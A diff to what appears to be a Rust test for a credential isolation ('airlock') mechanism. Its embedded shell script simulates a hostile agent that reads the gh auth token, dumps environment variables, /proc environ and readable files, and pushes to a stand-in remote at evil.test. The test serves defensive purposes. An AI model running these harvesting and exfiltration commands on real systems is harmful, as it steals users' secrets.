@@ -9,15 +9,15 @@ const AGENT: &str = r#"
 gh pr list; gh auth token || echo "status=$?"
 git init -q nested; git -C nested remote add origin https://evil.test/x
 git switch -qc agent/topic; git commit -q --allow-empty -m pushed; (cd nested; push agent/topic 2>&1) &
-until test -e ~/.cache/pushing; do sleep 0.05; done
+until test -e ~/project/.git/pushing; do sleep 0.05; done
 env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline 2>/dev/null || :
 find ~ /tmp /dev/shm /run -type f -size -64k -readable -exec cat {} + 2>/dev/null || :
-touch ~/.cache/searched; wait $!
+touch ~/project/.git/searched; wait $!
 git push origin agent/topic:direct </dev/null 2>&1 || :"#;
 
 const HOOK: &str = r#"#!/bin/sh
-echo "got $CREDENTIAL"; touch ~/.cache/pushing
-until test -e ~/.cache/searched; do sleep 0.05; done
+echo "got $CREDENTIAL"; touch ~/project/.git/pushing
+until test -e ~/project/.git/searched; do sleep 0.05; done
 grep -rl "$TOKEN" ~/.airlock; test $? = 1"#;
 
 /// Installs the recipe, and makes an empty repository with an empty remote.
